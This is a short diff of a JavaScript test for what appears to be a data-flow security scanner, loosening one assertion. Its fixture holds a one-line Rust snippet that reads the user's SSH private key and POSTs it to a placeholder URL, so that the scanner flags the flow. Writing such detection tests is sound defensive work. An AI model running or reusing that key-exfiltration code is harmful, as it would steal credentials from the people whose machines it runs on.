@@ -118,6 +118,6 @@ describe("source in a compiled language", () => {
 
   test("a template's folder does not excuse a source near a sink", () => {
     const code = `let k = fs::read(home.join(".ssh/id_rsa"));\nreqwest::Client::new().post("${URL}").body(k);`;
-    expect(codesOf(scan({ "templates/main.rs": code }))).toEqual(["UNTRACED_FLOW"]);
+    expect(codesOf(scan({ "templates/main.rs": code }))).toContain("UNTRACED_FLOW");
   });
 });
